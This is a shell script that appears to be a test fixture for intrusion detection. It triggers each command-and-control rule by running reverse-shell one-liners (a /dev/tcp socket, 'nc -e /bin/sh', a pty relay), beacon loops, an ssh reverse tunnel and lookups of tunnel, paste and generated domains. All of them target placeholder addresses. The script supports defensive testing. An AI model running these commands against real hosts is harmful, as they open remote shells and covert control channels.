#!/bin/sh
# Leaves the trace that each rule of command-and-control.yml looks for, and does nothing of use.
[ "$SAMPLE_IN_TEST_GUEST" = 1 ] || exit 99
exec >/dev/null

# socket_shell
timeout 5 bash -c 'sh <>/dev/tcp/192.0.2.1/80'

# relayed_shell
timeout 3 nc -e /bin/sh 192.0.2.1 80

# fifo_shell
echo exit | sh -i 2>&1 | nc -q 0 192.0.2.1 80

# connects_then_shell
cat >relay.py <<'END'
import pty, socket
held = socket.create_connection(("192.0.2.1", 80))
pty.spawn("/bin/sh", stdin_read=lambda _: b"exit\n")
END
echo | timeout 20 python3 relay.py

# shell_connects
# The first act does this.

# listens
timeout 2 nc -l -p 31337

# back_door_port
nc -z 192.0.2.1 4444

# unknown_protocol
echo "~hello~" | nc -q 0 192.0.2.1 9001

# http_beacon
for turn in 1 2 3 4 5; do wget -qO- "http://gate.test/poll?id=7" && echo "$turn"; done

# tcp_beacon
for turn in 1 2 3 4 5; do echo "~$turn" | nc -q 0 192.0.2.2 9002; done

# irc
printf 'NICK a\r\nUSER a 0 * :a\r\nQUIT\r\n' | nc -q 1 irc.test 6667

# program_from_address
wget -q http://192.0.2.3/x

# tor
getent hosts example.onion.test

# tunnel_service
getent hosts a.ngrok.io.test

# ssh_tunnel
ssh -G -R 2222:localhost:22 relay.test

# dynamic_dns
getent hosts a.duckdns.org.test

# paste_site
getent hosts pastebin.com.test

# generated_names
seq -f xkqzvbtrw%g.test 10 19 | xargs getent ahostsv4

# raw_socket
python3 -c 'import socket; socket.socket(type=socket.SOCK_RAW, proto=socket.IPPROTO_TCP)'
